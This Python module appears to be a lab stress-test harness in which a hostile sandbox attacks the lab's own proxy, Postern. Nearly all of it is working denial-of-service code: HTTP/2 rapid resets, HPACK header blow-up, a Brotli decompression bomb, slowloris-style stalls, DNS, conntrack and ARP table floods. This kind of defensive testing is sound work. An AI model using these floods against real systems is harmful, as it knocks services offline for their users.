"""What one hostile sandbox does to the lab's Postern. Each runs until it is killed."""

import asyncio
import itertools
import os
import socket
import ssl
import struct
import sys
from collections import deque
from collections.abc import Awaitable, Callable
from contextlib import suppress
from functools import partial
from ipaddress import IPv4Network

from . import standin
from .features import dns_query
from .lab import HOST, MIB, ORIGIN, OTHER_GATEWAY, OTHER_NETWORK, PLACEHOLDER, fleet

# Most loads come from the first alone.
SOURCES = fleet(10, first=60_000)
SOURCE = SOURCES[0]
Streams = tuple[asyncio.StreamReader, asyncio.StreamWriter]
NUMBERS = itertools.count()
HELD = 1000
# It has only HTTP/1, and never responds. Its name is as long as the usual host's.
SILENT_HOST = "off.test"
# A model call whose prompt is 20 MiB of one letter.
BROTLI_CALL = bytes.fromhex(
    "cfffff7f0004aa6d94fa648d964dd520df81e10b57043de0669eb2d68d0d130f3c6449a67b37f3b3efb0856876fa"
    "8c8ec0aeaf6096a324987b77a3fc2140c472a1087cc2bdedfe5fd4c827002000927d5d2225ca610134c0ff9101"
)
DATA, HEADERS, RST_STREAM, SETTINGS, UNKNOWN = 0, 1, 3, 4, 0xEE
END_STREAM, END_HEADERS = 1, 4
# Addresses for benchmarks (RFC 2544). The firewall sends all of them to Postern.
TARGETS = IPv4Network("198.18.0.0/15")
ETHERTYPE_ARP = 0x0806
PREFACE = b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"


def context(protocol: str) -> ssl.SSLContext:
    made = ssl.create_default_context(cafile=os.environ.get("SSL_CERT_FILE"))
    made.set_alpn_protocols([protocol])
    return made


async def dial(
    tls: ssl.SSLContext | None = None, name: str = HOST, source: str = SOURCE
) -> Streams:
    return await asyncio.open_connection(
        ORIGIN, 443, ssl=tls, server_hostname=tls and name, local_addr=(source, 0)
    )


def head(line: str, length: int = 0) -> bytes:
    headers = f"host: {HOST}\r\nauthorization: Bearer {PLACEHOLDER}\r\ncontent-length: {length}"
    return f"{line} HTTP/1.1\r\n{headers}\r\n\r\n".encode()


async def many(count: int, act: Callable[[], Awaitable[object]]) -> None:
    async def again() -> None:
        while True:
            with suppress(OSError, asyncio.IncompleteReadError):
                await act()
            await asyncio.sleep(0)

    await asyncio.gather(*(again() for _ in range(count)))


async def send(streams: Streams, data: bytes, *, hold: float = 0, read: bool = False) -> None:
    reader, writer = streams
    try:
        # Written whole, it would all be encrypted before any of it left.
        for start in range(0, len(data), MIB):
            writer.write(data[start : start + MIB])
            await writer.drain()
        await asyncio.sleep(hold)
        while read and await reader.read(MIB):
            pass
    finally:
        writer.transport.abort()


def client_hello(tls: ssl.SSLContext, name: str) -> bytes:
    hello = ssl.MemoryBIO()
    with suppress(ssl.SSLWantReadError):
        tls.wrap_bio(ssl.MemoryBIO(), hello, server_hostname=name).do_handshake()
    return hello.read()


def frame(kind: int, flags: int, stream: int, payload: bytes) -> bytes:
    return len(payload).to_bytes(3) + struct.pack("!BBI", kind, flags, stream) + payload


def request(stream: int, line: str, *, flags: int = 0, more: bytes = b"") -> bytes:
    """A HEADERS frame, with `more` at the end of its fields."""
    method, path = line.split()
    fields = {":method": method, ":scheme": "https", ":path": path, ":authority": HOST}
    fields["authorization"] = f"Bearer {PLACEHOLDER}"
    block = b"".join(field(name, value) for name, value in fields.items())
    return frame(HEADERS, END_HEADERS | flags, stream, block + more)


def field(name: str, value: str) -> bytes:
    return bytes([0, len(name), *name.encode(), len(value), *value.encode()])


def on_streams(count: int, frames: Callable[[int], bytes]) -> bytes:
    """The start of an HTTP/2 connection, and these frames for each of `count` streams."""
    return PREFACE + frame(SETTINGS, 0, 0, b"") + b"".join(map(frames, range(1, 2 * count, 2)))


def cancelled(stream: int) -> bytes:
    get = request(stream, "GET /small", flags=END_STREAM)
    return get + frame(RST_STREAM, 0, stream, (8).to_bytes(4))


def download(stream: int) -> bytes:
    return request(stream, "GET /large", flags=END_STREAM)


def brotli_call(stream: int) -> bytes:
    coding = field("content-encoding", "br")
    call = request(stream, "POST /v1/messages", more=coding)
    return call + frame(DATA, END_STREAM, stream, BROTLI_CALL)


def wide_head(stream: int) -> bytes:
    """One byte of HPACK repeats `accept-charset`, which makes 2,500 fields of 2,500 bytes."""
    return request(stream, "POST /v1/unmetered?act=hang", more=b"\x8f" * 2500)


def sparse_upload(stream: int) -> bytes:
    """Bytes that each come with 8 KiB of filler, for a call that never gets the end of its body."""
    byte = frame(DATA, 0, stream, b" ") + frame(UNKNOWN, 0, 0, bytes(8192))
    announced = field("content-length", str(120 * MIB))
    return request(stream, "POST /v1/messages", more=announced) + byte * 100


def unapproved(stream: int) -> bytes:
    """Its body fills the smallest window that Postern gives. Those on one connection all differ."""
    body = frame(DATA, END_STREAM, stream, bytes(16 << 10))
    return request(stream, f"POST /v1/unmetered?n={stream}") + body


def tiny_upload(stream: int) -> bytes:
    announced = field("content-length", str(120 * MIB))
    return (
        request(stream, "POST /v1/messages", more=announced) + frame(DATA, 0, stream, b" ") * 10_000
    )


async def hold_open(streams: Streams, data: bytes) -> None:
    """Reads and drops all that comes, but opens no HTTP/2 window."""
    reader, writer = streams
    try:
        writer.write(data)
        while await reader.read(MIB):
            pass
    finally:
        writer.transport.abort()
    await asyncio.sleep(0.5)


def unfinished_message() -> bytes:
    """A metered WebSocket's upgrade, and all but the last byte of a message of 30 MiB."""
    upgrade = "connection: upgrade\r\nupgrade: websocket\r\nsec-websocket-version: 13\r\n"
    upgrade += f"sec-websocket-key: {standin.SOCKET_KEY}\r\n\r\n"
    start = head("GET /v1/responses")[:-2] + upgrade.encode()
    return start + struct.pack("!BBQI", 0x81, 255, 30 * MIB, 0) + b" " * (30 * MIB - 1)


# How many HTTP/2 connections from each source, how many streams on each, and a stream's frames.
MULTIPLEXED: dict[str, tuple[int, int, Callable[[int], bytes]]] = {
    "brotli": (1, 200, brotli_call),
    "unread": (8, 256, download),
    "unread-ten": (8, 256, download),
    "wide-heads": (100, 256, wide_head),
    "held": (4, HELD // 4, unapproved),
    "tiny-frames": (500, 4, tiny_upload),
    "sparse-frames": (20, 10, sparse_upload),
    "descriptors": (8, 256, lambda n: request(n, "GET /small", flags=END_STREAM)),
}


async def multiplex(name: str) -> None:
    connections, streams, frames = MULTIPLEXED[name]
    data, tls = on_streams(streams, frames), context("h2")
    host = SILENT_HOST if name == "descriptors" else HOST
    data = data.replace(HOST.encode(), host.encode())

    async def act(source: str) -> None:
        await hold_open(await dial(tls, host, source), data)

    sources = SOURCES if name == "unread-ten" else [SOURCE]
    await asyncio.gather(*(many(connections, partial(act, source)) for source in sources))


async def attack(name: str) -> None:
    http1, http2 = context("http/1.1"), context("h2")
    hello, call = client_hello(http1, HOST), standin.prompt(1024, stream=True)

    async def act(tls: ssl.SSLContext | None, data: bytes, hold: float = 0) -> None:
        await send(await dial(tls), data, hold=hold, read=not hold)

    def asking(query: str) -> bytes:
        return head(f"POST /v1/messages?{query}", len(call)) + call

    match name:
        case "stalled":
            await many(6000, lambda: act(None, hello[:100], 30))
        case "hellos":
            await many(500, lambda: act(None, hello, 0.02))
        case "names":
            await many(
                500, lambda: act(None, client_hello(http1, f"n{next(NUMBERS)}.names.test"), 0.1)
            )
        case "slow-senders":
            await many(
                500, lambda: act(http1, head("POST /v1/messages", MIB) + b" " * (MIB - 1), 30)
            )
        case "slow-readers":
            await many(500, lambda: act(http1, head("GET /large"), 30))
        case "resets":
            resets = on_streams(2000, cancelled)
            await many(200, lambda: act(http2, resets, 0.05))
        case "headers":
            huge = head("GET /small")[:-2] + b"x: " + b"a" * MIB
            await many(200, lambda: act(http1, huge, 0.05))
        case "prompts":
            body = standin.prompt(30 * MIB)
            whole = head("POST /v1/messages", len(body)) + body
            await many(20, lambda: act(http1, whole, 0.5))
        case "endless" | "bomb":
            await many(100, lambda: act(http1, asking(f"act={name}")))
        case "messages":
            message = unfinished_message()
            await many(50, lambda: act(http1, message, 30))
        case _ if name in MULTIPLEXED:
            await multiplex(name)
        case _:
            flood_dns()


def flood_dns() -> None:
    client = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
    client.bind((SOURCE, 0))
    for number in NUMBERS:
        client.sendto(dns_query(f"n{number}.names.test"), (ORIGIN, 53))


def flood_conntrack() -> None:
    """Each query and connection is for another address. The latest 6,000 connections stay open."""
    client = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
    query = dns_query(HOST)
    connections: deque[socket.socket] = deque()
    for target in itertools.cycle(map(str, TARGETS.hosts())):
        with suppress(OSError):
            client.sendto(query, (target, 53))
        connections.append(socket.socket(socket.AF_INET, socket.SOCK_STREAM | socket.SOCK_NONBLOCK))
        connections[-1].connect_ex((target, 443))
        if len(connections) > 6000:
            connections.popleft().close()


def flood_neighbours() -> None:
    """Asks for the host's address by ARP, in the name of every address of the link in turn."""
    link = socket.socket(socket.AF_PACKET, socket.SOCK_DGRAM)
    link.bind(("eth0", 0))
    start = struct.pack("!HHBBH", 1, 0x0800, 6, 4, 1) + link.getsockname()[4]
    wanted = bytes(6) + socket.inet_aton(OTHER_GATEWAY)
    everyone = ("eth0", ETHERTYPE_ARP, 0, 0, b"\xff" * 6)
    for asking in itertools.cycle(start + it.packed + wanted for it in OTHER_NETWORK.hosts()):
        with suppress(OSError):
            link.sendto(asking, everyone)


# These come from a link of their own, as the firewall shares the kernel's tables out by link.
TABLE_FLOODS = {"conntrack": flood_conntrack, "neighbours": flood_neighbours}

if __name__ == "__main__":
    if flood := TABLE_FLOODS.get(sys.argv[1]):
        flood()
    else:
        asyncio.run(attack(sys.argv[1]))
